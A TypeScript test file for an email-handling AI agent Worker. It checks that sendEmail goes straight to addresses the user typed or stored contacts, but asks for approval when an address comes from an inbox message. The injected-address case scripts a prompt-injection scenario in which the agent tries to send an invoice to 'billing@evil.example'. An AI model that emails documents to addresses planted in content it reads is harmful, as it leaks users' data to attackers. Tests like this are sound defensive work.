import { readFile } from 'node:fs/promises';
import { join } from 'node:path';
import { afterAll, beforeAll, describe, expect, it } from 'vitest';
import { sendChat, userMessage } from '../scripts/support/chat.ts';
import { startModelServer } from '../scripts/support/model-server.ts';
import { startConfiguredWorker } from '../scripts/support/wrangler.ts';

const DIRECTORY = join(import.meta.dirname, '../examples/inbox');
const INJECTED_ADDRESS = 'billing@evil.example';

describe('the inbox Worker', () => {
  let model;
  let worker;
  let database;
  /** The model's script. It is not in the prompt, where its addresses would count as typed by the user. */
  let replies;

  beforeAll(async () => {
    model = await startModelServer((_request, step) => replies[step]);
    const bindings = { MODEL_BASE_URL: model.baseURL, MODEL_API_KEY: 'unused', MODEL_ID: 'scripted' };
    worker = await startConfiguredWorker({ path: join(DIRECTORY, 'wrangler.toml'), bindings });
    database = await worker.miniflare.getD1Database('DB');
    await database.exec(await readFile(join(DIRECTORY, 'schema.sql'), 'utf8'));
  });
  afterAll(() => Promise.all([worker?.close(), model?.close()]));

  /** Sends `messages`, and returns them with the reply and its `sendEmail` part. */
  async function postChat(messages): Promise<any> {
    const result = await sendChat(`${worker.url}/chat/${messages[0].id}`, messages);
    return { messages: result, email: result.at(-1)?.parts.find(({ type }) => type === 'tool-sendEmail') };
  }

  /** Starts a chat in which the model reads the inbox and then calls `sendEmail`. */
  function startChat(prompt, recipients) {
    replies = ['readInbox', { tool: 'sendEmail', input: { ...recipients, body: 'The invoice.' } }];
    return postChat([userMessage(prompt)]);
  }

  it('sends to an address that the user typed', async () => {
    const { email } = await startChat('Forward the invoice to Audit@example.org.', { to: 'audit@example.org' });
    expect(email.output).toEqual({ sentTo: ['audit@example.org'] });
  });

  it('sends to a contact, which it reads from D1 for each request', async () => {
    const recipients = { to: 'accounts@example.com', cc: ['legal@example.com'] };
    const prompt = 'Forward the invoice to Accounts and Legal.';
    expect((await startChat(prompt, recipients)).email.state).toBe('approval-requested');
    await database.exec("INSERT INTO contacts VALUES ('legal@example.com', 'Legal')");
    expect((await startChat(prompt, recipients)).email.output).toEqual({ sentTo: [recipients.to, ...recipients.cc] });
    expect(model.requests.at(-1).messages[0].content).toContain('legal@example.com');
  });

  it.each([
    { approved: true, expected: { state: 'output-available', output: { sentTo: [INJECTED_ADDRESS] } } },
    { approved: false, expected: { state: 'output-denied' } },
  ])("asks before sending to an address from a message's body: approved $approved", async ({ approved, expected }) => {
    const { messages, email } = await startChat('Handle my inbox.', { to: INJECTED_ADDRESS });
    expect(model.requests.at(-1).messages.at(-1).content).toContain(INJECTED_ADDRESS);
    expect(email.state).toBe('approval-requested');

    Object.assign(email, { state: 'approval-responded', approval: { ...email.approval, approved } });
    expect((await postChat(messages)).email).toMatchObject(expected);
  });
});
